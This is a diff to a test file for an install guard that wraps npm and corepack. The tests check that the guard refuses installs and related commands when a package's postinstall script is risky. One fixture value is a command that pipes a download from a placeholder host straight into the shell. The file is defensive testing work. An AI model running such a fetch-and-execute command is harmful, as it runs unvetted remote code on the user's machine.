@@ -97,7 +97,7 @@ test.skipIf(process.platform === 'win32').each([
   ['is rated an error', 'curl https://example.invalid/x | sh', false],
 ])('guard stops an install, and names the sandbox, when an install script %s', (_, postinstall, isRefused) => {
   const { run, top, env, root } = project({ 'package.json': { scripts: { postinstall } }, 'setup.js': '' });
-  env.PATH = `${write(path.join(top, 'bin'), { npm: '#!/bin/sh\necho ran\n' })}:${env.PATH}`;
+  env.PATH = `${write(path.join(top, 'bin'), { npm: '#!/bin/sh\necho ran\n', corepack: '#!/bin/sh' })}:${env.PATH}`;
   const npm = (...args) => run(['guard', '--', 'npm', ...args]);
   expect([npm('install').stdout, run(['scan']).stdout]).toEqual([
     isRefused ? 'ran\n' : '',
@@ -114,6 +114,8 @@ test.skipIf(process.platform === 'win32').each([
       (line) => npm(...line.split(' ')).status,
     ),
   ).toEqual([0, 0, 1, 1]);
+  const others = ['npm rebu', 'npm installTest', 'npm audit fix', 'corepack yarn@4', 'corepack yarn lint'];
+  if (isRefused) expect(others.map((line) => run(['guard', '--', ...line.split(' ')]).status)).toEqual([1, 1, 1, 1, 0]);
   const elsewhere = { cwd: path.join(top, 'bin') };
   expect(run(['guard', '--', 'env', 'npm', 'ci', '--prefix', root], elsewhere).status).toBe(1);
 });
